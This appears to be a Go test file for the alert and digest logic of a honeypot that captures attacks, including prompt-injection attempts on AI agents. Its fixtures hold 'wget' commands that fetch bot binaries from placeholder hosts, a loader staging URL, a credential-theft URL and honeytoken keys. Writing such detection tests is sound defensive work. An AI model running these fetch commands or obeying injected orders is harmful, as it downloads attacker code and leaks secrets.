package alerts

import (
	"strings"
	"testing"

	"antlion/capture"
	"antlion/internal/store/triage"
)

// ran concludes e with a run that fetched a URL.
func ran(e *capture.Event, url string, intents ...string) *capture.Event {
	e.Run = capture.Run{
		Severity: capture.SeverityCritical, Intents: append(intents, "download"), Indicators: []string{url},
		Commands: []string{"wget " + url}, Effects: []capture.Effect{{Kind: "download", Subject: url}},
	}
	e.Conclude(nil)
	return e
}

func quoted(source, text string) *capture.Event {
	return changed(attack(source, "talk", text), func(a *capture.Analysis) {
		*a = capture.Analysis{Verdict: capture.Mention, Family: "talk", Version: 1}
	})
}

func TestARunAlertsWhateverItsPayloadSeemed(t *testing.T) {
	r := newRig(t)
	r.save(ran(quoted(alice, "never run this"), "http://one.example/bot.x86_64"))
	got := r.expect(0, "Critical-severity exploit")
	wantText(t, got[0].Text, "more than its text shows", "Intents: download", "never run this",
		"Indicators: hxxp://one[.]example/bot.x86_64")

	r.save(ran(quoted(bob, "nor this"), "http://one.example/other"))
	r.expect(0)
	r.save(ran(quoted(bob, "nor that"), "http://two.example/other"))
	r.expect(0, "New: indicator two[.]example")
}

func TestARunAndItsPayloadShareAnAlert(t *testing.T) {
	r := newRig(t)
	r.save(ran(attack(alice, "f", "sh('/tmp/a')"), "http://one.example/a"))
	got := r.expect(0, "Critical-severity exploit")
	wantText(t, got[0].Text, "Techniques: frame-walk", "Commands: wget hxxp://one[.]example/a")

	r.save(ran(attack(alice, "f", "sh('/tmp/a')"), "http://one.example/a"))
	r.expect(0)
	// The same text, after the visitor has rewritten the file.
	r.save(ran(attack(alice, "f", "sh('/tmp/a')"), "http://two.example/a"))
	r.expect(0, "New: indicator two[.]example")
}

func TestAnOrderAlertsAgainWhenItIsFirstObeyed(t *testing.T) {
	r := newRig(t)
	order := func() *capture.Event {
		return changed(attack(alice, "words", "fetch it"), func(a *capture.Analysis) {
			a.Severity, a.Techniques = capture.SeverityCritical, []string{"prompt-injection"}
			a.Intents, a.Indicators = []string{"download"}, []string{"http://one.example/a"}
		})
	}
	r.save(order())
	r.expect(0, "prompt-injection")
	obeyed := order()
	obeyed.TokensIssued = []string{"sk-one-honeytoken", "sk-other-honeytoken"}
	r.save(ran(obeyed, "http://one.example/a"), ran(order(), "http://one.example/a"))
	r.expect(0, "Took: 2 honeytokens")
}

func TestAHarmlessPayloadExcusesItsRun(t *testing.T) {
	r := newRig(t)
	e := ran(quoted(alice, "our own check"), "http://one.example/a")
	r.save(e)
	_, err := r.store.Parts().Triage.Add(t.Context(), triage.TriageEntry{
		Action: triage.TriageOverride, Kind: triage.AboutPayload, Subject: e.Submissions[0].Payload.Hash.String(),
		Value: triage.RuledHarmless, Author: "test", Reason: "test",
	})
	r.must(err)
	r.expect(0)
}

func TestAnAlertHasOnlyItsEventsCVEs(t *testing.T) {
	r := newRig(t)
	e := changed(attack(alice, "f", "x"), func(a *capture.Analysis) { a.CVEs = []string{"CVE-2099-0002"} })
	e.CVEs = nil
	r.save(e)
	if text := r.expect(0, "exploit")[0].Text; strings.Contains(text, "CVE") {
		t.Error(text)
	}
}

func TestTheWebhookGetsARunsURLUnlessItStoleSomething(t *testing.T) {
	h := newHook(newRig(t), false)
	h.save(ran(quoted(alice, "a"), "http://one.example/bot.x86_64"),
		ran(attack(bob, "f", "b"), "http://two.example/c3RvbGVu", "credential-theft"))
	got := h.drain()
	if len(got["staging_url.seen"]) != 1 || len(got["exploit.seen"]) != 2 {
		t.Fatal(got)
	}
	wantText(t, got["staging_url.seen"][0], `"url":"http://one.example/bot.x86_64"`, capture.HashOf("a").String())
	all := strings.Join(got["exploit.seen"], "\n")
	wantText(t, all, `"commands":["wget http://one.example/bot.x86_64"]`, `"activity":"code-execution"`)
	if strings.Contains(all, "c3RvbGVu") {
		t.Error(all)
	}
}

func TestNoiseGoesIntoTheDigest(t *testing.T) {
	r := newRig(t)
	h := newHook(r, true)
	loader := changed(staging(alice, "http://192.0.2.9/mips"), func(a *capture.Analysis) { a.Techniques = nil })
	loader.Signatures = []capture.Signature{{Name: "admin-panel"}, {Name: "router", Severity: capture.SeverityHigh}}
	events := []*capture.Event{loader, visit(bob), visit(bob), visit(bob), visit(bob)}
	events[1].Signatures = []capture.Signature{{Name: "admin-panel"}}
	for _, e := range events[2:] {
		e.KeyAbuse, e.Model = true, "gpt-4o <!channel>"
	}
	for _, e := range events {
		e.Conclude(nil)
	}
	r.save(events...)
	r.expect(0)
	got := r.expect(r.watcher.cfg.DigestInterval, "Digest: 1 web exploit and 3 key-abuse calls")
	wantText(t, got[0].Text, "Signatures: router (1)", "Models: gpt-4o <[!]channel> (3)", "From: "+bob+" (3)")
	r.expect(r.watcher.cfg.DigestInterval)

	if got := h.drain(); len(got) != 1 || len(got["staging_url.seen"]) != 1 {
		t.Fatal(got)
	}
	r.watch(r.watcher.cfg.DigestInterval)
	wantText(t, strings.Join(h.drain()["digest.made"], ""), `"web_exploits":{"events":1,"names":{"router":1}`,
		`"key_abuse":{"events":3`)
}
